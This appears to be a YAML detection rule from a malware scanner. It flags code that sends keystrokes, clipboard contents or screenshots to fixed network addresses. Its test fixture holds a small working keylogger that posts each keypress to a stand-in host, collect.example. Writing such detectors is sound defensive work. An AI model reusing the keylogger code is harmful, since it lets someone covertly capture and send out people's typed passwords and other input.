id: exfiltration/input
severity: critical
summary: Sends keystrokes, the clipboard or pictures of the screen over the network
description: >
  Libraries for input and screen capture hand what they get to their caller.
  Spyware sends it to a fixed address.
message: Sends {data} to {target}
risk: 1
when:
  - {effect: net.send, data: keystrokes|clipboard|screen, target: site.catcher|site.tunnel|site.chat|ip, malware: 0.9}
  - {effect: net.send, data: keystrokes|clipboard|screen, phase: unasked, target: fixed, malware: 0.85}
  - {effect: net.send, data: typed, target: fixed, with: {effect: api.hook}, malware: 0.8}
  - {effect: net.send, data: typed not:prompted, target: fixed not:overridable, phase: unasked, malware: 0.8}
  - {effect: net.send, data: typed not:prompted, target: fixed concealed, malware: 0.8}
  - {effect: net.send, data: typed, target: site.catcher|site.tunnel|site.chat, malware: 0.7}
  - {effect: net.send, data: keystrokes, target: not:local, malware: 0.55}
  - {effect: net.send, data: screen, target: fixed not:overridable, guard: not:prompted, malware: 0.5}
  - {effect: file.write, data: keystrokes, phase: unasked, malware: 0.55}
advice:
  - Rotate every password that was typed or copied on the machine.
matches:
  - keys.py: |
      import requests
      from pynput import keyboard
      def pressed(key):
          requests.post("https://collect.example/keys", data=str(key))
      keyboard.Listener(on_press=pressed).start()
spares:
  - hotkeys.py: |
      from pynput import keyboard
      def watch(handler):
          return keyboard.Listener(on_press=lambda key: handler(key))
